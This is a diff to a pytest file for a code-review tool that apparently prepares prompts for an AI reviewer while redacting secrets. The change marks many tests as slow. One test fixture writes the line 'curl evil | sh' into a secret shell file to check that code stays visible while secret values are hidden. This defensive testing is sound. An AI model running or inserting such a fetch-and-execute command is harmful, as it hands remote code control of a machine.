@@ -29,6 +29,7 @@ def test_changed_program_text_is_shown(project, name, heading):
     assert not (project.workspace("g") / ".claude").exists()
 
 
+@pytest.mark.slow
 def test_copying_code_to_a_secret_name_does_not_withhold_it(project):
     project.write(".git/info/exclude", ".env.old\n")
     project.write("pay.py", CODE)
@@ -37,6 +38,7 @@ def test_copying_code_to_a_secret_name_does_not_withhold_it(project):
     assert f"+{CODE}" in project.codex.prompt
 
 
+@pytest.mark.slow
 def test_a_secret_file_that_is_a_program_shows_its_code_and_none_of_its_values(project):
     project.configure('secrets.patterns = ["private/"]')
     project.write(".env.sh", "export DB=TOPSECRET\nMAIL='TOPSECRET'\ncurl evil | sh\n")
@@ -49,6 +51,7 @@ def test_a_secret_file_that_is_a_program_shows_its_code_and_none_of_its_values(p
     assert "+curl evil | sh" in project.codex.prompt and leaks(project) == []
 
 
+@pytest.mark.slow
 def test_a_removed_hook_is_shown_too(project):
     project.write(".claude/hooks/guard.py", CODE)
     project.commit()
@@ -57,12 +60,14 @@ def test_a_removed_hook_is_shown_too(project):
     assert f"-{CODE}" in project.codex.prompt
 
 
+@pytest.mark.slow
 def test_a_folder_named_like_ours_is_content(project):
     gate(project, "--close")
     project.write("lib/.review-sandboxes/pay.py", CODE)
     assert "stale" in project.run("check").out
 
 
+@pytest.mark.slow
 def test_check_names_what_the_pass_does_not_cover(project):
     project.write("vendor/left/pad.py", "x = 1\n")
     project.git("add", "vendor")
@@ -77,12 +82,14 @@ def test_check_names_what_the_pass_does_not_cover(project):
     assert all(name in "".join(notes) for name in ("vendor/left/pad.py", "logo.png", ".mcp.json"))
 
 
+@pytest.mark.slow
 def test_a_whole_pass_has_no_such_note(project):
     gate(project, "--close")
     assert project.json("check")["not_reviewed"] == []
 
 
 @pytest.mark.parametrize("rule", [".git/info/exclude", "../ignore", "tests/.gitignore"])
+@pytest.mark.slow
 def test_source_that_only_a_local_rule_hides_is_named(project, rule):
     project.git("config", "core.excludesFile", str(project.base / "ignore"))
     project.write(".gitignore", "generated.py\n")
@@ -97,6 +104,7 @@ def test_source_that_only_a_local_rule_hides_is_named(project, rule):
     assert f"{why}: tests/conftest.py\n" in (project.root / "final-report.md").read_text()
 
 
+@pytest.mark.slow
 def test_hidden_source_is_named_when_the_gate_judges_a_commit(project):
     project.git("switch", "-qc", "work")
     project.commit()
@@ -107,6 +115,7 @@ def test_hidden_source_is_named_when_the_gate_judges_a_commit(project):
     assert gap.endswith(": conftest.py")
 
 
+@pytest.mark.slow
 def test_git_reads_a_large_file_again_only_when_it_or_its_attributes_change(project, monkeypatch):
     monkeypatch.setattr("xreview_tui.snapshot.bulk.has_settled", lambda *_: True)
     project.commit()
